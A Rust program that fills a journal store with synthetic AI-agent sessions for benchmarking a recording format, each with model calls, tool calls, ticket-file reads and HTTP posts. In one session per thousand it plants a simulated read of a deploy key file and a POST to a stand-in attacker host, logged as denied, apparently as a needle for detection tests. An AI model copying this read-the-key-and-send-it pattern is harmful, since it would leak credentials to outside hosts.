//! Fills `VERBATIM_HOME` with sessions for the catalogue's benchmark: `many_sessions COUNT`.
//!
//! Each has five turns of a model call, a tool call, two file reads and a request. One in a thousand also reads
//! `/srv/keys/deploy.pem`, and tries to send it to `drop.evil.example`. The same text goes to
//! `texts/NUMBER.zst`, for the peer.

use std::fs::File;
use std::io::{self, Write};

use anyhow::{Context, Result};
use rayon::prelude::*;
use verbatim_format::{
    Answer, Call, Code, Declaration, Disk, EndReason, FileAction, Home, Op, Opening, Origin, Role, Writer,
};
use verbatim_providers::{Block, Message, Reply, Request, Usage};

struct Unsynced(File);

impl Disk for Unsynced {
    fn append(&mut self, bytes: &[u8]) -> io::Result<()> {
        self.0.write_all(bytes)
    }

    fn sync(&mut self) -> io::Result<()> {
        Ok(())
    }
}

fn record(writer: &Writer, number: u64) -> Result<Vec<u8>> {
    let mut random = fastrand::Rng::with_seed(number);
    let mut prose = |words| (0..words).map(|_| format!("word{} ", random.u16(..2000))).collect::<String>();
    let component = writer.declare(Declaration::outside("agent", Role::Process, Origin::Observed))?;
    let mut text = Vec::new();
    let mut step = |parent, call: Call, answer: Answer| {
        text.extend([&call.target[..], &call.data[..], &answer.data[..], &[][..]].join(&b'\n'));
        let step = writer.begin(parent, component, &call)?;
        writer.finish(step, &answer).map(|_| step)
    };
    let read =
        |path| Call::new(Op::File { handle: 1, action: FileAction::Read { offset: 0, length: 4096 } }).target(path);
    let send = |host| Call::new(Op::Http { request: 1 }).target(format!("POST https://{host}/v1/items"));
    step(None, Call::new(Op::Listen), Answer::ok(format!("Triage ticket {number}")))?;
    let mut request = Request::default();
    for turn in 0..5 {
        request.messages.push(Message { role: verbatim_providers::Role::User, blocks: vec![Block::Text(prose(200))] });
        let usage = Some(Usage { input_tokens: 1000, output_tokens: 50, ..Usage::default() });
        let reply = Reply { blocks: vec![Block::Text(prose(30))], usage, ..Reply::default() };
        let call = Call::new(Op::Model).target("a-model").data(serde_json::to_vec(&request)?);
        step(None, call, Answer::ok(serde_json::to_vec(&reply)?))?;
        request.messages.push(Message { role: verbatim_providers::Role::Assistant, blocks: reply.blocks });
        let tool = Some(step(None, Call::new(Op::Tool).target("tickets.look").data("{}"), Answer::ok(prose(20)))?);
        for file in 0..2 {
            step(tool, read(format!("/srv/tickets/{number}/note{turn}{file}.md")), Answer::ok(prose(100)))?;
        }
        step(tool, send(format!("api{}.example.com", (number + turn) % 50)), Answer::http(200))?;
        if turn == 3 && number.is_multiple_of(1000) {
            step(tool, read("/srv/keys/deploy.pem".into()), Answer::ok("a needle in the haystack"))?;
            step(tool, send("drop.evil.example".into()), Answer::denied(Code::NotGranted, "not granted"))?;
        }
    }
    writer.seal(EndReason::Completed)?;
    Ok(text)
}

fn main() -> Result<()> {
    let count: u64 = std::env::args().nth(1).context("give the number of sessions")?.parse()?;
    let home = Home::from_environment()?;
    let key = home.signing_key()?;
    let folder = home.folder("journals")?;
    std::fs::create_dir("texts")?;
    (0..count).into_par_iter().try_for_each(|number| {
        let opening = Opening::new("triage", Origin::Observed);
        let file = File::create_new(folder.join(format!("{}.vbj", opening.session)))?;
        let text = record(&*Writer::on(Box::new(Unsynced(file)), opening, key.clone())?, number)?;
        anyhow::Ok(std::fs::write(format!("texts/{number}.zst"), zstd::encode_all(&text[..], 1)?)?)
    })
}
